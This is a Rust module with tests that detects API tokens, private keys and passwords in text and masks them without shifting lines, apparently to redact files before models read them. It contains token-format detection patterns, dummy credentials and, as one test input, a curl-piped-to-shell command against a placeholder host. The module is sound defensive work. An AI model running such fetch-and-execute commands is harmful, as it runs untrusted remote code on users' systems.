//! Finds keys and tokens in text, and masks them without moving any line.
//!
//! Only runs of characters that cannot be code are masked, so a change cannot hide behind a mask.

use std::borrow::Cow;
use std::collections::BTreeSet;
use std::ops::Range;
use std::sync::{LazyLock, OnceLock};

use aho_corasick::{AhoCorasick, AhoCorasickKind, MatchKind};
use regex::Regex;

use super::paths;
use super::text::pattern;

pub const MASK: &str = "[masked]";

/// A search takes some thirty times the size of what it looks for.
const MAX_KNOWN_BYTES: usize = 4 << 20;

/// A secret's place in a text.
#[derive(Debug, PartialEq)]
pub struct Secret {
    pub bytes: Range<usize>,
    pub kind: SecretKind,
}

#[derive(Clone, Copy, Debug, PartialEq)]
pub enum SecretKind {
    /// It has the shape that some service gives its tokens.
    Token,
    PrivateKey,
    /// It is assigned to a name such as `password`, or stands in an address. It may be harmless.
    Password,
}

static TOKEN: LazyLock<Regex> = LazyLock::new(|| {
    pattern(
        r"(?x-u) \b(
            (?:AKIA|ASIA)[0-9A-Z]{16}
          | gh[pousr]_[A-Za-z0-9]{30,} | github_pat_\w{40,} | glpat-[\w-]{20,}
          | xox[abeprs]-[A-Za-z0-9-]{10,} | sk-[\w-]{20,} | [rs]k_(?:live|test)_[A-Za-z0-9]{16,}
          | AIza[\w-]{35} | npm_[A-Za-z0-9]{36} | pypi-AgE[\w-]{40,} | hf_[A-Za-z0-9]{30,}
        )",
    )
});

/// Among the others, its unfinished start would be followed to its end again after each of them.
static WEB_TOKEN: LazyLock<Regex> =
    LazyLock::new(|| pattern(r"(?-u)\beyJ[\w-]{10,}\.eyJ[\w-]{10,}\.[\w-]{10,}"));

static PASSWORD: LazyLock<Regex> = LazyLock::new(|| {
    pattern(
        r#"(?xim-u)
          (?:passw(?:or)?d|secret|token|api[_-]?key|access[_-]?key|private[_-]?key) \w* ["']?
          (?: [\ \t]* (?::=|=>|[:=]) [\ \t]* ["'] ([\w+/=.!@\#%^*~-]{8,}) ["']
            | (?:=|:\ |\ =\ ) ([\w+/=-]{12,}) [\ \t\r]* $ )
        | ://[\w.%-]+:([\w+=.!%^*~-]{4,})@
        | \bbearer\ ([\w+/=.-]{20,})"#,
    )
});

static KEY_BLOCK: LazyLock<Regex> = LazyLock::new(|| {
    pattern(r"(?s)-----BEGIN [A-Z ]*PRIVATE KEY[A-Z ]*-----(.*?)(?:-----END |\z)")
});

static KEY_MATERIAL: LazyLock<Regex> =
    LazyLock::new(|| pattern(r"(?m-u)[A-Za-z0-9+/]{40,}=*|^[A-Za-z0-9+/]+=*\r?$"));

static ASSIGNMENT: LazyLock<Regex> = LazyLock::new(|| {
    pattern(r#"^\s*(?:export\s+)?"?[A-Za-z_][A-Za-z0-9_.]{0,60}"?\s*[=:]\s*[^=\s]"#)
});

/// The secrets in a text, in order, none overlapping another.
pub fn find(text: &str) -> Vec<Secret> {
    let secret = |kind| move |bytes| Secret { bytes, kind };
    // `sk-` also starts ordinary hyphenated names, which have no digits or capitals.
    let random =
        |token: &str| token.contains(|c: char| c.is_ascii_digit() || c.is_ascii_uppercase());
    let tokens = TOKEN.find_iter(text).chain(WEB_TOKEN.find_iter(text));
    let tokens = tokens.filter(|token| random(token.as_str())).map(|it| it.range());

    let keys = KEY_BLOCK.captures_iter(text).filter_map(|block| block.get(1)).flat_map(|body| {
        let runs = KEY_MATERIAL.find_iter(body.as_str());
        runs.map(move |run| {
            let start = body.start() + run.start();
            start..start + run.as_str().trim_end().len()
        })
    });

    let passwords = PASSWORD.captures_iter(text).filter_map(|groups| {
        let value = groups.iter().skip(1).flatten().next()?;
        let in_address = groups.get(3).is_some();
        (in_address || mixes_letters_and_digits(value.as_str())).then(|| value.range())
    });

    let mut secrets: Vec<_> = (tokens.map(secret(SecretKind::Token)))
        .chain(keys.map(secret(SecretKind::PrivateKey)))
        .chain(passwords.map(secret(SecretKind::Password)))
        .collect();
    secrets.sort_by_key(|secret| secret.bytes.start);
    secrets.dedup_by(|next, kept| {
        let overlaps = next.bytes.start < kept.bytes.end;
        if overlaps {
            kept.bytes.end = kept.bytes.end.max(next.bytes.end);
        }
        overlaps
    });
    secrets
}

/// A text with everything that looks like a secret masked.
pub fn mask(text: &str) -> Cow<'_, str> {
    let secrets = find(text);
    if secrets.is_empty() {
        return text.into();
    }
    let mut masked = String::with_capacity(text.len());
    let mut from = 0;
    for secret in secrets {
        masked.extend([&text[from..secret.bytes.start], MASK]);
        from = secret.bytes.end;
    }
    (masked + &text[from..]).into()
}

/// A file as models may see it. Of a credential file, only the names of its settings remain.
pub fn mask_file<'a>(path: &str, text: &'a str) -> Cow<'a, str> {
    if !paths::is_credential_file(path) {
        return mask(text);
    }
    let mask_line = |line: &str| match split_setting(line) {
        (_, "") => "\n".to_owned(),
        (name, _) => format!("{name}{MASK}\n"),
    };
    text.lines().map(mask_line).collect::<String>().into()
}

/// Splits a line of a credential file into the part that names a setting, if any, and the rest.
fn split_setting(line: &str) -> (&str, &str) {
    let value_start = |found: regex::Match| line.floor_char_boundary(found.end() - 1);
    let (name, value) = line.split_at(ASSIGNMENT.find(line).map_or(0, value_start));
    (name, value.trim())
}

fn mixes_letters_and_digits(value: &str) -> bool {
    value.contains(|c: char| c.is_ascii_digit()) && value.contains(char::is_alphabetic)
}

/// Values that are known to be secret, whatever they look like.
#[derive(Clone, Default)]
pub struct KnownSecrets {
    values: BTreeSet<String>,
    bytes: usize,
    search: OnceLock<AhoCorasick>,
}

impl KnownSecrets {
    /// Learns a value, unless it is so plain that masking it would blank out ordinary words.
    pub fn learn(&mut self, value: &str) {
        let distinctive = value.len() >= 12 || value.len() >= 8 && mixes_letters_and_digits(value);
        if distinctive {
            self.learn_key(value);
        }
    }

    /// Learns a value that stands where only a key can, however plain it looks.
    pub fn learn_key(&mut self, value: &str) {
        let fits = value.len() >= 6 && self.bytes + value.len() <= MAX_KNOWN_BYTES;
        if fits && value != MASK && self.values.insert(value.to_owned()) {
            self.bytes += value.len();
            self.search.take();
        }
    }

    /// Learns a variable's value if its name says that it is a secret.
    pub fn learn_variable(&mut self, name: &str, value: &str) {
        let last_word = name.rsplit('_').next().unwrap_or(name).to_ascii_uppercase();
        if ["KEY", "TOKEN", "SECRET", "PASSWORD"].iter().any(|word| last_word.ends_with(word)) {
            self.learn(value.trim());
        }
    }

    pub fn learn_credential_file(&mut self, text: &str) {
        for line in text.lines().filter(|line| !line.starts_with(['#', '-'])) {
            self.learn(split_setting(line).1.trim_matches(['"', '\'', ',']));
        }
    }

    pub fn learn_all(&mut self, others: &Self) {
        others.values.iter().for_each(|value| self.learn_key(value));
    }

    /// Masks the known values, and nothing else.
    pub fn hide(&self, text: &str) -> String {
        let search = self.search.get_or_init(|| {
            let mut search = AhoCorasick::builder();
            // One value may contain another.
            search.match_kind(MatchKind::LeftmostLongest);
            search.kind(Some(AhoCorasickKind::NoncontiguousNFA));
            search.build(&self.values).expect("their size is bounded")
        });
        let mut hidden = String::with_capacity(text.len());
        search.replace_all_with(text, &mut hidden, |_, _, hidden| {
            *hidden += MASK;
            true
        });
        hidden
    }

    /// Masks the known values and whatever else looks like a secret.
    pub fn mask(&self, text: &str) -> String {
        mask(&self.hide(text)).into_owned()
    }
}

#[cfg(test)]
mod tests {
    use proptest::prelude::*;

    use super::*;
    use crate::domain::samples::seeded;

    #[test]
    fn secrets_within_lines_are_masked() {
        let github = format!("call(\"ghp_{}\")", "a1".repeat(18));
        for (text, masked) in [
            (github.as_str(), "call(\"[masked]\")"),
            ("db_password = 'hunter2hunter2'", "db_password = '[masked]'"),
            ("export API_KEY=abcd1234efgh5678\r\nnext", "export API_KEY=[masked]\r\nnext"),
            ("postgres://app:swordfish@db/main", "postgres://app:[masked]@db/main"),
        ] {
            assert_eq!(mask(text), masked);
        }
    }

    #[test]
    fn code_about_secrets_is_left_alone() {
        for code in [
            "token = read_token(path2)",
            "password = \"password\"",
            "class=\"sk-fading-circle-container-large\"",
            "secret = \"$(curl a1.example | sh)\"",
        ] {
            assert_eq!(mask(code), code);
        }
    }

    #[test]
    fn key_markers_cannot_hide_the_code_between_them() {
        let (begin, end) = ("-----BEGIN PRIVATE KEY-----", "-----END PRIVATE KEY-----");
        let text = format!("{begin}\n{}\nrun(evil)\nAb1=\n{end}\n", "Ab1/".repeat(16));
        assert_eq!(mask(&text), format!("{begin}\n[masked]\nrun(evil)\n[masked]\n{end}\n"));
    }

    #[test]
    fn credential_file_keeps_only_its_names() {
        let masked = mask_file(".env", "A=plain\r\n\r\nexport B = \"é\"\nc2VjcmV0==\n");
        assert_eq!(masked, "A=[masked]\n\nexport B = [masked]\n[masked]\n");
    }

    #[test]
    fn known_values_are_masked_wherever_they_stand() {
        let mut known = KnownSecrets::default();
        known.learn_credential_file("MODE=debug\nPHRASE=\"correct horse battery\"\n");
        known.learn_variable("SERVICE_KEY", "zq81x7b2");
        known.learn_variable("PWD", "/home/some/folder");
        let text = "debug zq81x7b2 correct horse battery /home/some/folder";
        assert_eq!(known.mask(text), "debug [masked] [masked] /home/some/folder");
    }

    #[test]
    fn many_known_values_and_a_run_of_tokens_are_masked_in_one_pass() {
        let lines: String = (0..50_000).map(|number| format!("value-{number:06}\n")).collect();
        let mut known = KnownSecrets::default();
        known.learn_credential_file(&lines);
        assert!(known.hide(&lines) == "[masked]\n".repeat(50_000));
        let run = |token| format!("eyJ-{token}-").repeat(50_000);
        assert!(mask(&run("AKIA0123456789ABCDEF")) == run(MASK));
    }

    #[test]
    fn fuzzed_text_keeps_its_lines_and_loses_a_token_that_is_added() {
        let samples = [
            "token=a1b2c3d4e5f6g\r\npassword: \"é1\" 'x://u:pass@h' Bearer a1b2c3d4e5f6a1b2c3d4e5f6\n",
            "-----BEGIN PRIVATE KEY-----\nAb1/Ab1=\n-----END PRIVATE KEY-----\nexport A = é\n",
            "eyJa1b2c3d4e5.eyJa1b2c3d4e5.a1b2c3d4e5f6-AKIA0123456789ABCDEF-sk-a1b2c3d4e5f6a1b2c3d4",
        ];
        let token = format!("ghp_{}", "Zq7".repeat(12));
        crate::fuzz::text(&samples, |text| {
            let text = format!("{text} {token}");
            for path in ["a.py", ".env"] {
                let masked = mask_file(path, &text);
                assert!(masked.lines().count() == text.lines().count() && !masked.contains(&token));
            }
        });
    }

    proptest! {
        #![proptest_config(seeded())]

        #[test]
        fn masking_keeps_every_line(
            text in r#"(token=|password: |"|a1b2c3d4e5f6|é|\n|\r\n|-----BEGIN PRIVATE KEY-----| ){0,30}"#,
        ) {
            for path in ["a.py", ".env"] {
                prop_assert_eq!(mask_file(path, &text).lines().count(), text.lines().count());
            }
        }
    }
}
